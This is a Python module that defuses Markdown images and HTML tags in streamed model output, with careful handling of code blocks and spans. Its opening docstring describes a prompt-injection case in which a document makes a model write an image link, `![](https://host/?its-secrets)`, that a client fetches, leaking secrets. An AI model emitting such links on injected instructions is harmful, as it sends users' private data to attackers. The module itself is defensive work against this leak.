"""Keeps a client from loading an address that the model wrote.

A document can tell the model to write `![](https://host/?its-secrets)`, and a client that draws Markdown would send
that request unasked. One space, as in `! [](…)` or `< img src=…>`, makes it text in Markdown, HTML and TeX alike.

Code must stay as it is written, but clients disagree on the odd cases of where code ends. So only what is plainly code
is spared, and after an odd case nothing is.
"""

import re
from collections.abc import Iterator

from markdown_it import MarkdownIt

_CONTAINERS = r"(?:[\s>*+-]|\d{1,9}[.)]|\[\^[^\]]*\]:)*+"
_TAG = r"<(?=[!?]|style|script|[a-z][\w-]*+(?:\s++[\w:.-]++)*+\s*+(?:=|$))"
_LOADS = re.compile(rf"!(?=\[)|(?<! \\)(?<!^\\){_TAG}", re.IGNORECASE)
"""An image, or a tag that may have an attribute with a value, unless a backslash that starts a word escapes it."""
_HTML_BLOCK = re.compile(rf"{_CONTAINERS}<(?=/?[a-z][\w-]*+(?:[\s/>]|$))", re.IGNORECASE)
_OPENING = re.compile(rf"(?P<before>{_CONTAINERS})(?P<mark>`{{3,}}+(?!.*`)|~{{3,}}+|\${{2,}}+(?!.*\$))(?P<rest>.*)")
_DRAWN = re.compile(r"mermaid|[&\\]", re.IGNORECASE)
"""Clients draw a Mermaid block, which can hold images. An entity or an escape could spell that name."""
_SPAN = re.compile(r"(?<!`)(`++)([^|]+?)(?<!`)\1(?!`)")
_TAKES_A_BACKTICK = re.compile(r"[`\\\[<$]|://|www\.", re.IGNORECASE)
"""After one of these, a backtick may belong to a link, a tag or maths, and so open no code."""
_SIGN = re.compile(r"(?<=!)\[|<(?=[A-Za-z!?/]|$)|(?<=```)|(?<=~~~)")
_MARKDOWN = MarkdownIt("commonmark", {"html": False}).enable("table").disable("inline")


def defused(markdown: str) -> str:
    defuser = Defuser()
    return defuser.add(markdown) + defuser.flush()


class Defuser:
    """Reads one message as it grows. A line is held from the first sign that may need a space, to its end."""

    def __init__(self) -> None:
        self._lines: list[str] = []
        self._line, self._sent = "", 0
        self._was_cut = False
        self._block: tuple[str, str] | None = None
        """The indent and the mark that opened the block of code or maths that the line is in."""
        self._is_code = False
        self._trusts_blocks = self._trusts_spans = True

    def add(self, text: str) -> str:
        """The text that can be sent now."""
        text = text.replace("\r", "")
        if text and self._was_cut:
            text, self._was_cut = "\n" + text.removeprefix("\n"), False
        *ended, unfinished = text.split("\n")
        ready = []
        for end in ended:
            self._line += end
            ready.append(self._rest_of_line() + "\n")
            self._end_line()
        self._line += unfinished
        sign = _SIGN.search(self._line, self._sent)
        start, self._sent = self._sent, sign.start() if sign else len(self._line)
        return "".join([*ready, self._line[start : self._sent]])

    def flush(self) -> str:
        """What is held. It was judged as a whole line, so any more text starts a new one."""
        self._was_cut |= self._sent < len(self._line)
        return self._rest_of_line()

    def _rest_of_line(self) -> str:
        pieces = []
        for place, filler in sorted(dict(self._fillers()).items()):
            if self._sent <= place < len(self._line):
                pieces += [self._line[self._sent : place], filler]
                self._sent = place
        pieces.append(self._line[self._sent :])
        self._sent = len(self._line)
        return "".join(pieces)

    def _fillers(self) -> Iterator[tuple[int, str]]:
        """What to put into the line, and where."""
        if self._is_code and self._trusts_blocks and self._stays_in_block():
            return
        spans, _ = self._spans()
        for found in _LOADS.finditer(self._line):
            if not any(found.start() in span for span in spans):
                yield found.end(), " "
        if tag := _HTML_BLOCK.match(self._line):
            yield tag.end(), " "
        if (opening := _OPENING.match(self._line)) and opening["mark"][0] != "$" and _DRAWN.search(opening["rest"]):
            yield opening.end("mark"), "text "

    def _spans(self) -> tuple[list[range], bool]:
        """The line's code spans, and whether those of its paragraph's next line can be told too."""
        spans, at = list[range](), 0
        while self._trusts_spans and self._trusts_blocks and not self._block:
            if not (sign := _TAKES_A_BACKTICK.search(self._line, at)):
                return spans, True
            if not (span := _SPAN.match(self._line, sign.start())):
                break
            spans.append(range(*span.span()))
            at = span.end()
        return spans, False

    def _stays_in_block(self) -> bool:
        assert self._block
        indent, mark = self._block
        text = self._line.strip(" \t")
        return not text or (self._line.startswith(indent) and not self._line.lstrip().startswith(mark))

    def _end_line(self) -> None:
        line, opening = self._line, _OPENING.match(self._line)
        self._lines.append(line)
        self._trusts_spans = not line.strip(" \t") or self._spans()[1]
        if self._block and self._stays_in_block():
            self._trusts_blocks &= self._block[1][0] != "$" or not opening
        elif self._block:
            indent, mark = self._block
            self._trusts_blocks &= bool(re.fullmatch(rf"{indent}{re.escape(mark)}{re.escape(mark[0])}* *", line))
            self._block, self._is_code, self._trusts_spans = None, False, self._is_code
        elif opening and self._trusts_blocks:
            self._block = indent, mark = opening["before"], opening["mark"]
            self._trusts_blocks = not indent.strip(" ") and (len(indent) < 4 or mark[0] == "$" or self._opens_a_fence())
            self._block = self._block if self._trusts_blocks else None
            self._is_code = self._trusts_blocks and mark[0] != "$"
        self._line, self._sent = "", 0

    def _opens_a_fence(self) -> bool:
        """Four spaces before a fence may be a list's indent, or may make it plain text."""
        fences = [token.map for token in _MARKDOWN.parse("\n".join(self._lines)) if token.type == "fence"]
        return fences[-1:] == [[len(self._lines) - 1, len(self._lines)]]
